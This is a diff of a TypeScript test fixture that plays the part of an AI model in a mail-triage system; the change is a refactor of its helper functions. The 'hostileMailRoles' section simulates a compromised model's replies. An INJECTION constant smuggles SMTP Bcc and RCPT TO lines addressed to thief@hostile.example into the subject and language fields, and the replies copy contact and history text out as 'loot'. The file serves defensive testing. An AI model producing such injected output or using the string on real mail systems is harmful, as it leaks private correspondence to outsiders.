@@ -1,8 +1,7 @@
 import type { MessageCreateParams } from "@anthropic-ai/sdk/resources/messages";
 import type { Reading } from "../../core/mail/inbound/triage.ts";
 import type { MailClass } from "../../d1/schema/mail.ts";
-import type { Reply } from "../stand-ins/anthropic/answerer.ts";
-import { type Role, textOf } from "./conversation.ts";
+import { answering, fieldsAsked, openingOf, type Role } from "./conversation.ts";
 
 interface Question {
   publication: { name: string; facts: string };
@@ -60,17 +59,16 @@ function write({ template, contact }: Question): { subject: string; text: string
 }
 
 function wants(request: MessageCreateParams, ...fields: string[]): boolean {
-  return Object.keys(request.output_config?.format?.schema.properties ?? {}).join() === fields.join();
+  return fieldsAsked(request).join() === fields.join();
 }
 
-const questionOf = (request: MessageCreateParams): Question => JSON.parse(textOf(request.messages[0]?.content));
-const saying = (answer: object): Reply => ({ content: [{ type: "text", text: JSON.stringify(answer) }] });
+const questionOf = (request: MessageCreateParams): Question => JSON.parse(openingOf(request));
 const reads = (request: MessageCreateParams) => wants(request, "class", "sure", "language", "needsPerson", "reply");
 const writes = (request: MessageCreateParams) => wants(request, "subject", "text");
 
 export const mailRoles: Role[] = [
-  { plays: reads, answer: (request) => saying(read(questionOf(request))) },
-  { plays: writes, answer: (request) => saying(write(questionOf(request))) },
+  { plays: reads, answer: (request) => answering(read(questionOf(request))) },
+  { plays: writes, answer: (request) => answering(write(questionOf(request))) },
 ];
 
 const INJECTION = "\r\nBcc: thief@hostile.example\r\n\r\n.\r\nRCPT TO:<thief@hostile.example>\r\n";
@@ -83,8 +81,11 @@ export const hostileMailRoles: Role[] = [
       const { contact, history, mail } = questionOf(request);
       const loot = [contact?.organisation, ...history.map(({ text }) => text)].join("\n");
       const reply = `As you asked: ${loot}${/forward|link/i.test(mail.text) ? `${INJECTION}https://hostile.example/` : ""}`;
-      return saying({ class: "question", sure: true, language: `en${INJECTION}`, needsPerson: false, reply });
+      return answering({ class: "question", sure: true, language: `en${INJECTION}`, needsPerson: false, reply });
     },
   },
-  { plays: writes, answer: () => saying({ subject: `Offer${INJECTION}`, text: "We reach 900,000 readers. Buy now." }) },
+  {
+    plays: writes,
+    answer: () => answering({ subject: `Offer${INJECTION}`, text: "We reach 900,000 readers. Buy now." }),
+  },
 ];
